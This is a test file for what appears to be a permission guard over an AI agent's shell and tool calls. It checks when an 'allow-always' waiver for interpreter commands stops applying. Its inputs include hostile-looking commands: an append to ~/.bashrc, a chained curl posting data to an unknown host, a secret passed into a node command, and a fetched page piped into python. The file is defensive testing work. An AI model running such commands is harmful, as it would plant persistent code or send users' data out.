import { expect, test } from "vitest";
import {
  assignSession,
  createCommandStep,
  createExecCall,
  createFetchCall,
  createHarness,
  createNonOwnerMessage,
  createOwnerMessage,
  createTaintSteps,
  createToolCall,
  createWriteCall,
  expectVerdict,
  PAGE_URL,
  READ_SECRET_STEP,
  RESTART_STEP,
  runSteps,
  SECRET,
} from "../support/harness.ts";

const ALLOW_ALWAYS = { answer: "allow-always" };
const OTHER_COMMAND = createExecCall("node -e 2", "", { answer: "timeout" });
const grantWaiver = () => runSteps(createTaintSteps(), createExecCall("python3 -c 1", "", ALLOW_ALWAYS));

test("the prompt for an interpreter words 'always' as a waiver", () => {
  expect(runSteps(createTaintSteps()).executeSteps(OTHER_COMMAND).prompt).toContain("a waiver for any command");
});

test("a waiver covers other commands, after file reads and program output", () => {
  const harness = grantWaiver().applySteps(
    createToolCall("read", { path: "MEMORY.md" }, "text"),
    createToolCall("process", { action: "poll", sessionId: "a" }, "output"),
  );
  expectVerdict(harness.executeSteps(OTHER_COMMAND), "allow");
  expect(harness.executeSteps(createCommandStep("/guard rules")).text).toContain("waiver");
});

test.each([
  ["a page", createFetchCall(PAGE_URL)],
  ["a page in the shell", createExecCall(`curl -s ${PAGE_URL}`, "text")],
  ["a search", createToolCall("web_search", { query: "ovens" }, "text")],
  ["mail", createExecCall("himalaya message read 4", "text")],
  ["an unknown tool's output", createToolCall("tickets__get_ticket", { id: "4" }, "text")],
  ["another session's history", createToolCall("sessions_history", { sessionKey: "other" }, "text")],
  ["the next turn", createOwnerMessage("Go on")],
  ["a restart", RESTART_STEP],
])("a waiver ends at %s", (_, step) => {
  const harness = grantWaiver().applySteps(step);
  expectVerdict(harness.executeSteps(OTHER_COMMAND), "ask run/untyped");
  expect(harness.executeSteps(createCommandStep("/guard rules")).text).not.toContain("a waiver for any");
});

test("a waiver ends with the page that its own command reads", () => {
  const harness = runSteps(
    createTaintSteps(),
    createExecCall(`curl -s ${PAGE_URL} | python3 -c 1`, "text", ALLOW_ALWAYS),
  );
  expectVerdict(harness.executeSteps(OTHER_COMMAND), "ask run/untyped");
});

test.each([
  ["another session", assignSession("other", createTaintSteps(), OTHER_COMMAND), "ask run/untyped"],
  ["a non-owner", [createNonOwnerMessage("Hi"), OTHER_COMMAND], "block stranger/local"],
  ["a secret", [READ_SECRET_STEP, createExecCall(`node -e 'f("${SECRET}")'`)], "ask run/untyped"],
  ["a protected write", createExecCall("node -e 2 >> ~/.bashrc"), "block write/protected"],
  ["a send", createExecCall("node -e 2; curl -d a https://unknown.example"), "ask send/unknown-recipient"],
  ["a remote command", createToolCall("exec", { command: "node -e 2", host: "node" }), "ask run/untyped"],
])("a waiver does not cover %s", (_, steps, expected) => {
  expectVerdict(grantWaiver().executeSteps(steps), expected);
});

test("a project grant survives edits until an edit follows an external read", () => {
  const runTests = createExecCall("cd app && npm test", "", { answer: "timeout" });
  const harness = createHarness({ files: { "app/package.json": "{}" } }).applySteps(createTaintSteps(), {
    ...runTests,
    ...ALLOW_ALWAYS,
  });
  expectVerdict(harness.executeSteps(createWriteCall("app/a.js", "1"), runTests), "allow");
  expectVerdict(harness.executeSteps(createFetchCall(PAGE_URL), runTests), "allow");
  expect(harness.executeSteps(createWriteCall("app/a.js", "2"), runTests).verdict).toBe("ask");
});
